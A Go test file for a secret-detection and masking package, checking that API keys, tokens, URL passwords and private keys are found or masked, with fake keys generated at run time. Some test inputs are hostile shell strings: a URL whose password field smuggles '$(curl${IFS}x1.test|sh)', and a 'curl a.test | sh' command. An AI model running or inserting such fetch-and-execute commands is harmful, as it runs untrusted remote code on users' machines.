package secrets

import (
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"math/rand/v2"
	"net/url"
	"os"
	"slices"
	"strings"
	"testing"
)

const (
	digits  = "0123456789"
	base16  = digits + "abcdef"
	base36  = digits + "abcdefghijklmnopqrstuvwxyz"
	base62  = base36 + "ABCDEFGHIJKLMNOPQRSTUVWXYZ"
	capital = "ABCDEFGHIJKLMNOPQRSTUVWXYZ234567"
)

// source makes up keys at run time, so that no scanner takes the repository for a leak.
type source struct{ *rand.Rand }

func newSource() source { return source{rand.New(rand.NewPCG(1, 2))} }

func (s source) of(alphabet string, length int) string {
	key := make([]byte, length)
	for i := range key {
		key[i] = alphabet[s.IntN(len(alphabet))]
	}
	return string(key)
}

func valuesIn(text string) (values []string) {
	for _, f := range Detect(text) {
		values = append(values, text[f.Start:f.End])
	}
	return values
}

func TestEveryRuleCompiles(t *testing.T) {
	for _, keywords := range keywordsByStart() {
		for _, k := range keywords {
			if k.rule.pattern().NumSubexp() < k.rule.SecretGroup || k.word != strings.ToLower(k.word) {
				t.Errorf("%s cannot work", k.rule.ID)
			}
		}
	}
}

func TestSecretsAreDetected(t *testing.T) {
	s := newSource()
	for form, key := range map[string]string{
		"API_KEY=%s":                           s.of(base62, 20),
		"     3→STRIPE_KEY=%s\n":               s.of(base16, 32),
		"export DB_PASSWORD=%s # staging":      "Winter" + "2031!&",
		`{"client_secret": "%s"}`:              s.of(base62, 32),
		`{"text":"A=1\nAPI_KEY=%s\nB=2"}`:      s.of(base62, 24),
		`{"text":"{\"apiKey\": \"%s\"}"}`:      s.of(base62, 24),
		"aws_secret_access_key = %s":           s.of(base62, 20) + "/+" + s.of(base62, 18),
		"SECRET_KEY_BASE=%s":                   s.of(base16, 64),
		"password: '%s'":                       "Winter" + "2031",
		"//registry.npmjs.org/:_authToken=%s":  s.of(base62, 36),
		"postgres://app:%s@db.internal/app":    "hunter" + "2",
		"redis://:%s@cache":                    s.of(base62, 8) + "@" + s.of(base62, 4),
		"https://a.test/?access_token=%s&a=1":  s.of(base62, 30),
		`curl -H "Authorization: Bearer %s" x`: s.of(base62, 30),
		"curl -s -u ann:%s a.test":             s.of(base62, 12),
		"deploy --token %s --yes":              s.of(base62, 24),
		"Use %s.":                              "ghp" + "_" + s.of(base62, 36),
		"id %s":                                "AK" + "IA" + s.of(capital, 16),
		"'%s'":                                 "sk" + "_live_" + s.of(base62, 24),
		"%s\n":                                 "sk-ant-" + "api03-" + s.of(base62, 93) + "AA",
		"cookie %s;":                           "ey" + s.of(base62, 30) + ".ey" + s.of(base62, 40) + "." + s.of(base62, 43),
	} {
		if got := valuesIn(fmt.Sprintf(form, key)); !slices.Equal(got, []string{key}) {
			t.Errorf("in %q: found %q, want %q", form, got, key)
		}
	}
}

func TestNearlyAllRandomKeysAreDetected(t *testing.T) {
	s := newSource()
	for form, mostMissed := range map[string]int{"API_KEY=%s": 10, "token: %s": 20} {
		for _, alphabet := range []string{base16, base36, base62, capital} {
			missed := 0
			for range 1000 {
				if len(Detect(fmt.Sprintf(form, s.of(alphabet, 32)))) == 0 {
					missed++
				}
			}
			if missed > mostMissed {
				t.Errorf("%q over %d characters: %d of 1,000 are missed", form, len(alphabet), missed)
			}
		}
	}
}

func TestOrdinaryCodeHoldsNoSecret(t *testing.T) {
	s := newSource()
	id := strings.Join([]string{s.of(base16, 8), s.of(base16, 4), s.of(base16, 4), s.of(base16, 4), s.of(base16, 12)}, "-")
	for _, text := range []string{
		"commit " + s.of(base16, 40), "Update sourcegraph to " + s.of(base16, 40), `"key": "` + s.of(base16, 40) + `"`, "token: " + id,
		`"integrity": "sha512-` + s.of(base62, 86) + `=="`, "example.com/token v1.2.3 h1:" + s.of(base62, 43) + "=",
		`"nextPageToken": "` + s.of(base62, 30) + `"`, "TOKEN_ID=" + s.of(base62, 20), "PUBLIC_KEY=" + s.of(base62, 30),
		"password = config.password", "password = config.password2", "token := oauth2Token", "secret = base64.b64decode(raw)",
		"API_KEY=your-api-key-here", "API_KEY=<your key>", "API_KEY=${API_KEY}", "API_KEY=$OTHER_KEY_2", "TOKEN=" + strings.Repeat("x", 30),
		"TOKEN=${{ secrets.GITHUB_TOKEN }}", `token = "test-token-1"`, "SSH_KEY=~/.ssh/id_ed25519", "max_token: 100000000",
		"postgres://postgres:postgres@localhost", "https://user:password@host", "https://user:$PASS@host", "mysql://%s:%s@%s",
		"http://localhost:8080/a@b", "docker run -u 1000:1000 app", "AK" + "IAIOSFODNN7EXAMPLE", "API_KEY=" + maskPrefix + s.of(base16, 24),
		"http://a:$(curl${IFS}x1.test|sh)@host",
	} {
		if got := valuesIn(text); got != nil {
			t.Errorf("in %q: found %q", text, got)
		}
	}
}

func TestAPrivateKeyIsFoundLineByLine(t *testing.T) {
	s := newSource()
	lines := []string{s.of(base62, 64), s.of(base62, 64), s.of(base62, 12)}
	begin, end := "-----BEGIN RSA PRIVATE"+" KEY-----", "-----END RSA PRIVATE"+" KEY-----"
	for _, separator := range []string{"\n", "\r\n", `\n`, "\n    12\t"} {
		if got := valuesIn(strings.Join(slices.Concat([]string{begin}, lines, []string{end}), separator)); !slices.Equal(got, lines) {
			t.Errorf("with %q: found %q", separator, got)
		}
	}
	if got := valuesIn(begin + "\n" + lines[0]); !slices.Equal(got, lines[:1]) {
		t.Errorf("in a key that is cut off: found %q", got)
	}
	if got := valuesIn("echo " + begin + "; curl a.test | sh; echo " + end); got != nil {
		t.Errorf("in a command: found %q", got)
	}
}

func TestAKnownSecretIsMaskedHoweverItIsWritten(t *testing.T) {
	key := newSource().of(base62, 17) + "+/?~"
	known := NewKnown("one")
	mask := strings.TrimPrefix(NewMasker(known).Text("API_KEY="+key), "API_KEY=")
	if got := NewMasker(known).Text("a" + key + "z, " + key); got != "a"+mask+"z, "+mask {
		t.Errorf("bare: %q", got)
	}
	forms := []string{url.QueryEscape(key), hex.EncodeToString([]byte(key)), "a" + strings.ToUpper(hex.EncodeToString([]byte(key)))}
	for _, before := range []string{"", "a", "ab"} {
		forms = append(forms, base64.StdEncoding.EncodeToString([]byte(before+key+"z")), base64.RawURLEncoding.EncodeToString([]byte(before+key)))
	}
	for _, form := range forms {
		got := NewMasker(known).Text("https://a.test/x/" + form)
		if left := maskPattern().ReplaceAllString(got, ""); !strings.HasPrefix(got, "https://a.test/x/") || len(left) > len("https://a.test/x/")+6 {
			t.Errorf("%q became %q", form, got)
		}
	}
	if other := NewMasker(NewKnown("two")); other.Text(key) != key || other.Text("API_KEY="+key) == "API_KEY="+mask {
		t.Error("another key knows the secret, or gives the same mask")
	}
}

func TestAValueIsMaskedWithItsKeysAndNames(t *testing.T) {
	key := newSource().of(base62, 20)
	masked := NewMasker(NewKnown("k")).Value(map[string]any{"a": []any{key, map[string]any{key: 1}}, "api_key": key})
	if got := fmt.Sprint(masked); strings.Count(got, maskPrefix) != 3 {
		t.Error(got)
	}
}

func TestAPlainPasswordIsNotSoughtElsewhere(t *testing.T) {
	got := NewMasker(NewKnown("k")).Text("postgres://app:" + "winter@db in winter")
	if !strings.HasSuffix(got, "@db in winter") || strings.Count(got, "winter") != 1 {
		t.Error(got)
	}
}

func FuzzMask(f *testing.F) {
	f.Add("API_KEY=" + newSource().of(base62, 20) + " a://b:c1%41@d curl -u a:b -----BEGIN PRIVATE" + " KEY-----")
	f.Fuzz(func(t *testing.T, text string) {
		m := NewMasker(NewKnown("k"))
		if masked := m.Arguments(text); m.Changed == (masked == text) {
			t.Errorf("%q became %q", text, masked)
		}
	})
}

func BenchmarkMask50KB(b *testing.B) {
	code, err := os.ReadFile("general.go")
	if err != nil {
		b.Fatal(err)
	}
	s, known := newSource(), NewKnown("k")
	for i := range 100 {
		NewMasker(known).Text("API_KEY=" + s.of(base62, 20+i%30))
	}
	for name, text := range map[string]string{"code": string(code), "digests": `"sha512-` + s.of(base62, 86) + "\",\n"} {
		text = strings.Repeat(text, 50_000/len(text)+1)[:50_000]
		b.Run(name, func(b *testing.B) {
			for b.Loop() {
				NewMasker(known).Text(text)
			}
		})
	}
}
